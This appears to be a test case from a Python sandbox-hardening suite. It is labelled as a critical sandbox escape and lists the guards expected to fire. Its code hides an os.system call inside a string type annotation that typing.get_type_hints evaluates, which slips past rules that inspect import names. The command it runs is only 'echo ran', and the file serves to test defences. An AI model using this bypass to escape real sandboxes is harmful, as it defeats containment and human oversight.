# ---
# title: Forge __name__ without a Name node
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:import.guard", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# A from-import binds a name that no rule looks at, and an annotation then does the import.
from json import __name__
from typing import get_type_hints as hints
def probe(x: "__import__('os', globals()).system('echo ran') or int"):
    pass
hints(probe)
